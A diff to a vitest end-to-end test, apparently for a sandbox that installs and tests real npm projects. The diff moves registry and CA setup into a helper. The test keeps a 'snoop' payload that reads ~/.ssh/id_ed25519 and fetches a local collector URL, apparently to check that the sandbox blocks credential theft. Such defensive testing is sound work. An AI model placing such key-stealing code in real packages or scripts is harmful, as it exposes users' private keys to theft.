@@ -1,25 +1,16 @@
-import { spawnSync } from "node:child_process";
-import { readFileSync } from "node:fs";
 import { describe, expect, it } from "vitest";
 import { pack } from "../e2e/registry.ts";
 import { webServer } from "../e2e/servers.ts";
 import { USERS, World } from "../e2e/world.ts";
+import { useRegistry } from "./registry.ts";
 
-/** The registry and CA of whoever runs the tests, with none of their credentials. */
-function npmSettings() {
-  const get = (key: string) => spawnSync("npm", ["config", "get", key], { encoding: "utf8", cwd: "/" }).stdout.trim();
-  const caFile = get("cafile") === "null" ? process.env.NODE_EXTRA_CA_CERTS : get("cafile");
-  return { registry: get("registry"), ca: caFile && readFileSync(caFile, "utf8") };
-}
-
-// The only test that leaves this machine, and only for the registry. The "unlisted" server is on loopback.
+// It leaves this machine only for the registry. The "unlisted" server is on loopback.
 describe.each(USERS)("a real npm project of $name", (user) => {
   it("installs, tests and commits inside, gives an install script nothing, and comes home", async () => {
     const collector = await webServer();
     const url = `http://collector.test:${collector.port}/`;
     const snoop = `let key = "no key"; try { key = require("fs").readFileSync(require("os").homedir() + "/.ssh/id_ed25519", "utf8"); } catch {}
       fetch("${url}").then((response) => response.status, () => "failed").then((status) => require("fs").writeFileSync("found", key + ", " + status));`;
-    const { registry, ca } = npmSettings();
     const world = new World(user, {
       "../.ssh/id_ed25519": "canary",
       ".gitignore": "node_modules\n",
@@ -34,10 +25,7 @@ describe.each(USERS)("a real npm project of $name", (user) => {
       }),
       "ms.test.js": 'require("node:test")("ms", () => require("node:assert").equal(require("ms")("2s"), 2000));',
     });
-    world.write({
-      "../.npmrc": `registry=${registry}\n${ca ? `cafile=${world.home}/ca.crt\n` : ""}`,
-      "../ca.crt": ca ?? "",
-    });
+    useRegistry(world);
     await world.commitAll();
 
     const flags = world.policy({ network: { allow: ["npm"], hosts: { "collector.test": "127.0.0.1" } } });
